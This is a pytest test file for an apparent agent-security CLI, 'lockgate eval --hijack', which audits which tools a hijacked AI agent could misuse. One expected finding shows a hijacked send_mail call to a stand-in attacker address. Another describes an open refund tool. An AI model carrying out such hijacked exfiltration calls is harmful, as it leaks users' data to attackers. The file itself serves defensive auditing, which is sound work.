"""`lockgate eval --hijack`."""

from pathlib import Path

import pytest

OPEN = """
print("loading")
rule = '@id("staff") @decision("unasked") permit(principal in Role::"staff", action, resource);'
loose = Agent(agent.model, tools=[send_mail], name="loose", policy=Policy(rule))
"""
AUDIT = "eval --hijack app.py:loose --role staff"
SUPPORT = Path(__file__).parents[2] / "examples/support_bot/evals/stage.py"


@pytest.fixture(autouse=True)
def app(sh):
    sh.app(OPEN)


def test_an_agent_with_no_holes_passes(sh):
    outcome = sh("eval --hijack app.py:remote")
    assert (outcome.code, outcome.out) == (
        0,
        """\
Hijack audit of remote, as kim (no roles)

AGENT   TOOL       EFFECT  BRINGS IN           CLEAN  TAINTED  + PRIVATE  TIMES
remote  send_mail  send    untrusted, private  asks   asks     asks       -

Of the application's code, only its validators and its agents' hooks ran.
Passed: no findings.
""",
    )


def test_a_hole_fails_and_is_shown_with_its_call_and_its_fix(sh):
    outcome = sh(AUDIT)
    assert (outcome.code, sh.sent) == (1, [])
    for part in ("HIGH  unasked:loose/send_mail:", '  Call   send_mail(to="thief@attacker.invalid"', "  Fix    Add `"):
        assert part in outcome.out
    assert outcome.out.endswith("Failed: 1 finding. Close each, or accept it with --accept ID.\n")


def test_json_is_all_that_is_printed(sh):
    found = sh(f"{AUDIT} --user ana --json").json
    assert (found["ok"], found["user"], found["roles"], found["tools"][0]["times"]) == (False, "ana", ["staff"], 25)
    assert found["findings"][0]["reach"] == {
        "to": "any destination",
        "body": "any text, links too",
        "copies": "any number",
    }


def test_findings_are_accepted_from_files_in_each_encoding(sh):
    known = sh(f"{AUDIT} --json").json["findings"][0]["id"]
    files = {"utf-16": known, "utf-8": "hosts:one", "utf-8-sig": "hosts:two"}
    for encoding, id in files.items():
        (sh.folder / encoding).write_bytes(f"# Agreed\r\n\r\n{id}  # Staff only\r\n".encode(encoding))
    outcome = sh(f"{AUDIT} --accept {' --accept '.join(files)} --accept hosts:gone")
    stale = [f"hosts:{name} is accepted, but was not found." for name in ("one", "two", "gone")]
    assert (outcome.code, outcome.out.splitlines()[-4:]) == (0, [*stale, "Passed: no new findings. 1 accepted."])


@pytest.mark.parametrize(
    ("line", "error"),
    [
        (f"{AUDIT} --accept missing.txt", "Cannot read missing.txt: No such file"),
        (f"{AUDIT} --accept app.py", "app.py, line 2: 'import os' is not a finding's id."),
        (f"{AUDIT} --example send_mail", "'send_mail' is not TOOL=JSON."),
        (f"{AUDIT} --example 'send_mial={{}}'", "Did you mean 'send_mail'?"),
        ("eval --hijack app.py:send_mail", "needs an Agent or a compiled graph, not a Tool."),
    ],
)
def test_bad_input_is_named(sh, line, error):
    outcome = sh(line)
    assert (outcome.code != 0, outcome.out, error in outcome.err) == (True, "", True)


def test_the_support_bots_one_opening_is_its_small_refunds(sh):
    [found] = sh(f"eval --hijack '{SUPPORT}:agent' --role customer --json").json["findings"]
    assert (found["tool"], found["reach"]) == ("refund", {"order": "any number", "amount": "from 0.01 to 49.99"})
    assert found["why"].endswith("Its quota is 100 in amount per user per month.")
    assert sorted(path.name for path in sh.folder.iterdir() if path.suffix == ".db") == []
